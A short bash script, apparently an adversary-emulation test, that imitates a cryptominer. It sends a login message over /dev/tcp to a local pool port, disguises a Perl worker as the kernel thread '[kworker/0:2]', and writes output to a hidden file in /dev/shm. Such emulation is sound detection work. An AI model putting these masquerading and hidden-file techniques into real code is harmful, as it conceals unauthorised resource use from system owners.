# shellcheck shell=bash
# Asks a pool for work and burns the processor under a false name (T1496, T1036.004).
cores=$(nproc)
echo "{\"method\": \"login\", \"cores\": $cores}" >/dev/tcp/127.0.0.1/3333
# shellcheck disable=SC2016 # These variables belong to Perl.
nice -n 19 perl -e '
    $0 = "[kworker/0:2]";
    my $hash = 1;
    $hash = ($hash * 33 + $_) % 1000003 for 1 .. 100000;
    open(my $out, ">", "/dev/shm/.share") or exit;
    print $out "$hash\n"'
